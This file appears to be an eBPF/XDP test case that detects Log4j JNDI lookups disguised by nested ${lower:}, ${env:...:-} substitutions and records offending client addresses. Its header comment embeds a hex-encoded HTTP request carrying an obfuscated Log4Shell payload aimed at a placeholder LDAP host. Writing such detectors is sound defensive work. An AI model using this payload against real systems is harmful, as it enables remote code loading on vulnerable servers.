// Finds JNDI lookups in a request even when nested substitutions disguise them.
// packet: 0200000000010200000000020800450000a61234400040063be2c0000201c6336407a0281f90102030400000004d5018200085b30000474554202f20485454502f312e310d0a486f73743a2073686f700d0a582d4e6f74653a20247b646174653a797979797d0d0a557365722d4167656e743a20247b247b6c6f7765723a4a7d6e247b656e763a4e4f50453a2d647d247b3a3a2d697d3a6c6461703a2f2f6578616d706c652e696e76616c69642f617d0d0a0d0a
// returns: 12104

#include <linux/bpf.h>
#include <linux/if_ether.h>
#include <linux/in.h>
#include <linux/ip.h>
#include <linux/tcp.h>
#include <stdbool.h>

#include <bpf/bpf_endian.h>
#include <bpf/bpf_helpers.h>

#define MAX_DEPTH 8
#define MAX_TEXT 256

struct expansion {
  __u32 depth, length;
  __u32 starts[MAX_DEPTH];
  char text[MAX_TEXT];
};

struct {
  __uint(type, BPF_MAP_TYPE_PERCPU_ARRAY);
  __uint(max_entries, 1);
  __type(key, __u32);
  __type(value, struct expansion);
} scratch SEC(".maps");

struct {
  __uint(type, BPF_MAP_TYPE_LRU_HASH);
  __uint(max_entries, 4096);
  __type(key, __be32);
  __type(value, __u64);
} offenders SEC(".maps");

static bool begins(const struct expansion *e, __u32 at, const char *word) {
  for (; *word; word++, at++)
    if (at >= e->length || e->text[at] != *word)
      return false;
  return true;
}

// Replaces the innermost lookup with the text that it would yield.
static void substitute(struct expansion *e, __u32 start) {
  __u32 from = e->length;
  if (begins(e, start, "lower:") || begins(e, start, "upper:")) {
    from = start + 6;
  } else {
    for (__u32 i = start; i + 1 < e->length; i++)
      if (e->text[i] == ':' && e->text[i + 1] == '-') {
        from = i + 2;
        break;
      }
  }
  while (from < e->length)
    e->text[start++] = e->text[from++];
  e->length = start;
}

SEC("xdp")
int nested_lookup(struct xdp_md *ctx) {
  void *data = (void *)(long)ctx->data;
  void *data_end = (void *)(long)ctx->data_end;
  struct ethhdr *eth = data;
  struct iphdr *ip = (void *)(eth + 1);
  if ((void *)(ip + 1) > data_end || eth->h_proto != bpf_htons(ETH_P_IP) ||
      ip->protocol != IPPROTO_TCP || ip->ihl < 5)
    return 0;
  struct tcphdr *tcp = (void *)ip + ip->ihl * 4;
  if ((void *)(tcp + 1) > data_end || tcp->doff < 5 ||
      tcp->dest != bpf_htons(8080))
    return 0;
  void *payload = (void *)tcp + tcp->doff * 4;
  if (payload > data_end)
    return 0;
  __u32 zero = 0;
  struct expansion *e = bpf_map_lookup_elem(&scratch, &zero);
  if (!e)
    return 0;
  e->depth = e->length = 0;
  const char *text = payload;
  int size = data_end - payload, lookups = 0;
  for (int i = 0; i < size; i++) {
    char c = text[i];
    if (c == '$' && i + 1 < size && text[i + 1] == '{') {
      if (e->depth == MAX_DEPTH)
        return 1;
      e->starts[e->depth++] = e->length;
      i++;
    } else if (!e->depth || c == '\n') {
      e->depth = e->length = 0;
    } else if (c == '}') {
      __u32 start = e->starts[--e->depth];
      if (begins(e, start, "jndi:")) {
        __be32 client = ip->saddr;
        __u64 one = 1, *seen = bpf_map_lookup_elem(&offenders, &client);
        if (seen)
          __sync_fetch_and_add(seen, 1);
        else
          bpf_map_update_elem(&offenders, &client, &one, BPF_NOEXIST);
        return i * 100 + lookups;
      }
      substitute(e, start);
      lookups++;
    } else if (e->length < MAX_TEXT) {
      e->text[e->length++] = c >= 'A' && c <= 'Z' ? c + 32 : c;
    }
  }
  return 2;
}

char LICENSE[] SEC("license") = "GPL";
